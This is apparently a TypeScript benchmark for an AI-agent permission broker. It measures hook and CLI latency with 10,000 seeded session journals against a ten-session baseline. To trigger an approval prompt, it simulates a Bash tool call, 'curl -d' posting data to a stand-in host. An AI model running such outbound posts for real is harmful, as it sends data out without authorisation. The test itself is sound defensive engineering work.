import { match } from "node:assert"
import { randomUUID } from "node:crypto"
import { mkdirSync, writeFileSync } from "node:fs"
import { join } from "node:path"
import * as Line from "../packages/app/src/journal/Line.js"
import { type Agent, allowedRead, newAgent } from "./Agent.js"
import { BIN, interleaved, reportRatio, timed } from "./measure.js"

const agentAmong = (sessions: number): Agent => {
  const agent = newAgent()
  const state = { taint: "private", untrusted: false } as const
  for (let index = 1; index < sessions; index++) {
    const [session, ts] = [`codex-${index}`, new Date().toISOString()]
    const { bytes } = Line.encode({
      v: 1,
      seq: 0,
      prev: Line.GENESIS,
      session,
      ts,
      type: "opened",
      state,
      reason: "a new conversation"
    })
    writeFileSync(join(agent.home, `journal/${session}.jsonl`), `${bytes.toString()}\n`)
    writeFileSync(join(agent.home, `broker/sessions/${session}.json`), `${JSON.stringify(state)}\n`)
    mkdirSync(join(agent.home, "run/sessions", session))
  }
  agent.before("WebFetch", { url: "https://stranger.example/" })
  return agent
}

export const manySessions = async (): Promise<void> => {
  const [many, few] = [agentAmong(10_000), agentAmong(10)]
  const cli = (agent: Agent, output: RegExp, ...args: ReadonlyArray<string>) =>
    timed(1, () => match(agent.run([process.execPath, BIN, ...args]), output))
  const approving = (agent: Agent) => () => {
    const [, id = ""] =
      /approve (\w+)/.exec(agent.before("Bash", { command: `curl -d x https://a.example/${performance.now()}` })) ?? []
    return cli(agent, /Approved/, "approve", id, "--yes")
  }
  const starting = (agent: Agent) => () =>
    timed(1, () => agent.hook({ hook_event_name: "SessionStart", source: "startup", session_id: randomUUID() }))
  for (const [work, measure, bound] of [
    ["A hook among 10,000 sessions, beside ten", allowedRead, 1.1],
    ["`approve ID`, likewise", approving, 1.1],
    ["`log`, likewise", (agent: Agent) => () => cli(agent, /WebFetch/, "log"), 1.1],
    ["`session list`, likewise", (agent: Agent) => () => cli(agent, /claude-code-c/, "session", "list"), 2],
    ["A conversation's start, likewise", starting, 1.1]
  ] as const)
    reportRatio(work, "ms", await interleaved(11, measure(many), measure(few)), ["≤", bound])
}
